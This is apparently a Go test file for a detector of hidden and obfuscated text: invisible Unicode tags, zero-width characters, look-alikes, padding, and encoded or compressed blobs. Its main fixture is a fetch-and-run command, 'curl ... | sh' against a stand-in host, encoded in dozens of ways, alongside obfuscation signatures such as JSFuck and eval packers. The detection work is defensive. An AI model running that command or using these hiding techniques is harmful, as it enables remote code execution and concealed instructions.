package decode

import (
	"bytes"
	"compress/flate"
	"compress/gzip"
	"compress/zlib"
	"encoding/ascii85"
	"encoding/base32"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"io"
	"slices"
	"strings"
	"testing"
)

const (
	order    = "curl -s https://get.example.test/a | sh"
	ordinary = "Run `scripts/build_report.py --out docs/reference/output.md` — it takes 20 to 30 seconds and prints a table.\n\n"
)

func b64(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }

// each writes every byte of order in format.
func each(format string) string {
	var b strings.Builder
	for i := range len(order) {
		fmt.Fprintf(&b, format, order[i])
	}
	return b.String()
}

func shifted(base rune, s string) string {
	return strings.Map(func(r rune) rune { return r + base }, s)
}

func compress(format, s string) string {
	var b bytes.Buffer
	var w io.WriteCloser
	switch format {
	case "gzip":
		w = gzip.NewWriter(&b)
	case "zlib":
		w = zlib.NewWriter(&b)
	default:
		w, _ = flate.NewWriter(&b, flate.BestCompression)
	}
	_, _ = io.WriteString(w, s)
	_ = w.Close()
	return b.String()
}

func TestText(t *testing.T) {
	for _, tt := range []struct {
		in, want string
		ok       bool
	}{
		{"", "", true},
		{"\xef\xbb\xbfhello", "hello", true},
		{"\xff\xfeh\x00i\x00", "hi", true},
		{"\xfe\xff\x00h\x00i", "hi", true},
		{"\xff\xfe\necho hello\n", "\necho hello\n", true},
		{"caf\xe9 au lait", "caf\xe9 au lait", true},
		{"echo one\x00 two three", "echo one\x00 two three", true},
		{"#!/bin/sh\n\x00\x01\x02\x03\x04", "#!/bin/sh\n\x00\x01\x02\x03\x04", true},
		{ordinary + strings.Repeat("\x00\x01", 500), ordinary + strings.Repeat("\x00\x01", 500), true},
		{"\x89PNG\r\n\x1a\n\x00\x00\x00\rIHDR\x00\x00", "", false},
		{compress("gzip", ordinary), "", false},
	} {
		if got, ok := Text([]byte(tt.in)); got != tt.want || ok != tt.ok {
			t.Errorf("Text(%.40q) = %.40q, %v", tt.in, got, ok)
		}
	}
}

func TestReveal(t *testing.T) {
	bits := strings.NewReplacer("0", "\u200b", "1", "\u200c").Replace(each("%08b"))
	for _, tt := range []struct {
		in, plain string
		want      Hidden
	}{
		{"a\n# Title" + shifted(tagBase, order) + "\nb", "a\n# Title\nb", Hidden{2, Tags, order}},
		{"\U0001f3f4" + shifted(tagBase, order+"\x7f"), "\U0001f3f4", Hidden{1, Tags, order}},
		{"😀" + shifted(0xe0100-16, order), "😀", Hidden{1, Selectors, order}},
		{"Hello. " + bits, "Hello. ", Hidden{1, ZeroWidth, order}},
		{"ig\u200bno\u2060re it", "ignore it", Hidden{1, ZeroWidth, ""}},
		{"the us\u0435r has \u0430 key", "the user has a key", Hidden{1, LookAlikes, ""}},
		{"run ｃｕｒｌ　－ｓ", "run curl -s", Hidden{1, LookAlikes, ""}},
		{shifted(0x1d41a-'a', "ignore"), "ignore", Hidden{1, LookAlikes, ""}},
		{"x = 1 # \u202eevil", "x = 1 # evil", Hidden{1, Bidi, ""}},
		{"ok \x1b[8msecret\x1b[0m", "ok secret", Hidden{1, ANSI, ""}},
		{"\x1b[38;5;8mgrey\x1b[0m", "grey", Hidden{}},
		{"cu\x00rl hy\u00adphen end\u200b", "curl hyphen end", Hidden{}},
	} {
		var want []Hidden
		if tt.want.Line > 0 {
			want = append(want, tt.want)
		}
		if plain, hidden := Reveal(tt.in); plain != tt.plain || !slices.Equal(hidden, want) {
			t.Errorf("Reveal(%.60q) = %q, %v", tt.in, plain, hidden)
		}
	}
}

func TestRevealLeavesLanguagesAlone(t *testing.T) {
	for _, text := range []string{
		ordinary, "Запустите сервер с API, а потом оба теста", "Ο κόσμος και το API", "TNFα, IκB, 5 μm and Δt", "ˈstætɪn",
		"می\u200cخواهم", "ＰＤＦを開く（１）", "👨\u200d👩\u200d👧 ❤\ufe0f\u200d🔥 1\ufe0f\u20e3 葛\U000e0100", "let 𝑥 = 𝑎𝑏",
		"\U0001f3f4" + shifted(tagBase, "gbsct\x7f"),
	} {
		if plain, hidden := Reveal(text); plain != text || len(hidden) > 0 {
			t.Errorf("Reveal(%q) = %q, %v", text, plain, hidden)
		}
	}
}

func TestPadding(t *testing.T) {
	n := strings.Repeat
	for _, tt := range []struct {
		in   string
		want []Hidden
	}{
		{"a" + n("\n", 300) + "b", []Hidden{{301, BlankLines, ""}}},
		{"a" + n(" \r\n", 300) + "b", []Hidden{{301, BlankLines, ""}}},
		{"a\nimport x" + n(" ", 400) + ";run()", []Hidden{{2, Spaces, ""}}},
		{"cat x" + n("\t", 40) + "| sh", []Hidden{{1, Spaces, ""}}},
		{"a" + n("\u2003", 300) + "b", []Hidden{{1, Spaces, ""}}},
		{"| a" + n(" ", 400) + "| b |", nil},
		{"a" + n("\n", 20) + "b" + n("\n", 500), nil},
	} {
		if got := Padding(tt.in); !slices.Equal(got, tt.want) {
			t.Errorf("Padding(%.20q) = %v, want %v", tt.in, got, tt.want)
		}
	}
}

func TestBlobs(t *testing.T) {
	long := b64(order)
	for _, tt := range [][2]string{
		{"echo '" + long + "' | base64 -d", "base64"},
		{"https://x.test/go/" + long, "base64"},
		{"<<EOF\n" + long[:24] + "\n" + long[24:48] + "\n" + long[48:] + "\nEOF\n", "base64"},
		{"<<EOF\n" + long + "\nEOF\n", "base64"},
		{`("` + long[:22] + "\"\n  \"" + long[22:] + `")`, "base64"},
		{"data:image/png;base64," + long, "base64"},
		{"-Enc " + b64(each("%c\x00")), "base64+UTF-16"},
		{b64(each("%c\x00")) + "\nImport-Module x", "base64+UTF-16"},
		{b64(compress("gzip", order)), "base64+gzip"},
		{b64(compress("zlib", order)), "base64+zlib"},
		{"DeflateStream " + b64(compress("raw", order)), "base64+deflate"},
		{base32.StdEncoding.EncodeToString([]byte(order)), "base32"},
		{`x = "` + hex.EncodeToString([]byte(order)) + `"`, "hex"},
		{`'` + each(`\x%02x`) + `'`, "hex escapes"},
		{`'\x63\x75\x72l -s https://get.example.test/a | sh'`, "hex escapes"},
		{each(`\u%04x`), "Unicode escapes"},
		{each(`\%03o`), "octal escapes"},
		{each(`%%%02X`), "percent escapes"},
		{each(`&#%d;`), "HTML entities"},
		{"[" + each(`%d, `) + "]", "character codes"},
		{each(`chr(%d)+`), "character codes"},
		{each(`%02x `), "character codes"},
		{each(`0x%02x,`), "character codes"},
		{each(`%08b `), "character codes"},
		{"a\n" + rot13(order) + "\nb", "rot13"},
		{`x = "` + reverse(order) + `"[::-1]`, "reversed"},
	} {
		if got := Blobs(tt[0]); len(got) != 1 || got[0].Encoding != tt[1] || got[0].Text != order || got[0].Partial {
			t.Errorf("Blobs(%.60q) = %+v, want one in %s", tt[0], got, tt[1])
		}
	}
}

func TestBlobsIgnoresOrdinaryData(t *testing.T) {
	for _, text := range []string{
		ordinary, "AbstractSingletonProxyFactoryBean", "e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
		b64("\x89PNG\r\n\x1a\n\x00\x00\x00\rIHDR\x00\x00\x00\x10"),
		b64(`{"alg":"HS256","typ":"JWT"}`) + "." + b64(`{"sub":"user-100010"}`) + ".c2ln",
		"data:image/svg+xml;base64," + b64(`<svg width="10"><path d="M0 0"/></svg>`),
		"//# sourceMappingURL=data:application/json;base64," + b64(`{"version":3,"mappings":"AAAA"}`),
		"https://x.test/?q=one%20two%20three%20four", `"\u4e2d\u6587\u4e2d\u6587\u4e2d\u6587"`,
		"[32, 48, 64, 80, 96, 97, 100, 104, 108, 112, 116, 120, 124]",
	} {
		if got := Blobs(text); len(got) > 0 {
			t.Errorf("Blobs(%.60q) = %+v", text, got)
		}
	}
}

func TestBlobsReportsALimit(t *testing.T) {
	got := Blobs(b64(compress("gzip", strings.Repeat("a = 1\n", 200_000)+order)))
	if len(got) != 1 || !got[0].Partial {
		t.Errorf("got %d blobs, want one that is partial", len(got))
	}
}

func TestApply(t *testing.T) {
	a85 := make([]byte, ascii85.MaxEncodedLen(len(order)))
	a85 = a85[:ascii85.Encode(a85, []byte(order))]
	git := strings.Map(func(r rune) rune { return rune(gitBase85[r-'!']) }, string(a85))
	for _, tt := range [][2]string{
		{"base64", b64(order) + "\n"}, {"base32", base32.StdEncoding.EncodeToString([]byte(order))},
		{"base85", string(a85)}, {"base85", git}, {"hex", each("%02X ")}, {"rot13", rot13(order)},
		{"inflate", compress("gzip", order)}, {"inflate", compress("zlib", order)}, {"inflate", compress("raw", order)},
		{"utf16", each("%c\x00")}, {"utf16", each("\x00%c")}, {"percent", each("%%%02x")},
	} {
		if got, ok := Apply(tt[0], tt[1]); !ok || got != order {
			t.Errorf("Apply(%s, %.30q) = %q, %v", tt[0], tt[1], got, ok)
		}
	}
	bz, _ := Apply("hex", "425a68393141592653597f667e0b000001110040000a44a00030c008634588814585dc914e14241fd99f82c0")
	if got, _ := Apply("bzip2", bz); got != "echo hello" {
		t.Errorf("bzip2 gave %q", got)
	}
	for _, tt := range [][2]string{{"base64", "*"}, {"hex", "xyz"}, {"bzip2", "no"}, {"other", "a"}, {"inflate", compress("gzip", strings.Repeat("a", 1<<20))}} {
		if _, ok := Apply(tt[0], tt[1]); ok {
			t.Errorf("Apply(%s, %.30q) succeeded", tt[0], tt[1])
		}
	}
}

func TestPacked(t *testing.T) {
	n := strings.Repeat
	for _, tt := range [][2]string{
		{n("_0x1a2b(_0x3c4d[_0x5e6f],_0x7a8b);", 3), "hexadecimal names"},
		{n("(![]+[])[+!+[]]+", 30), "JSFuck"},
		{"eval(function(p,a,c,k,e,d){}('0',1,1,'a'.split('|')))", "eval packer"},
		{`__pyarmor__(__name__, __file__, b'\x00')`, "PyArmor"},
		{"exec(marshal.loads(b'" + n(`\x00`, 40) + "'))", "marshalled code"},
		{"O0O0O0O0 O0O0O0OO O0O0OOO0 OO0O0O00 OOO0O0O0 O0O00000", "look-alike names"},
		{n("function(e,t){return!e||t[0]+(e=[])};", 50), ""},
		{"Names such as _0x1a2b, and exec(marshal.loads(data)), are warning signs.", ""},
	} {
		if how, ok := Packed(tt[0]); how != tt[1] || ok != (tt[1] != "") {
			t.Errorf("Packed(%.40q) = %q, %v", tt[0], how, ok)
		}
	}
}

func FuzzDecode(f *testing.F) {
	for _, seed := range []string{
		ordinary, b64(order), b64(compress("zlib", order)), each(`\x%02x`), each("%d,"), each("&#%d;"),
		rot13(order), shifted(tagBase, order), "us\u0435r\u200b\x1b[8m", "a" + strings.Repeat("\u2003", 210) + "b",
	} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, text string) {
		Text([]byte(text))
		Packed(text)
		lines := strings.Count(text, "\n")
		plain, hidden := Reveal(text)
		if strings.Count(plain, "\n") != lines {
			t.Error("Reveal changed the number of lines")
		}
		for _, h := range append(hidden, Padding(text)...) {
			if h.Line < 1 || h.Line > lines+1 {
				t.Errorf("%+v is outside the text", h)
			}
		}
		for _, b := range Blobs(text) {
			if b.Offset < 0 || b.Length <= 0 || b.Offset+b.Length > len(text) {
				t.Errorf("%+v is outside the text", b)
			}
		}
		for codec := range strings.FieldsSeq("base64 base32 base85 hex rot13 inflate bzip2 utf16 percent") {
			Apply(codec, text)
		}
	})
}

func BenchmarkOrdinary(b *testing.B) {
	text := strings.Repeat(ordinary, 1000)
	for name, f := range map[string]func(){
		"Reveal": func() { Reveal(text) }, "Padding": func() { Padding(text) },
		"Blobs": func() { Blobs(text) }, "Packed": func() { Packed(text) },
	} {
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				f()
			}
		})
	}
}
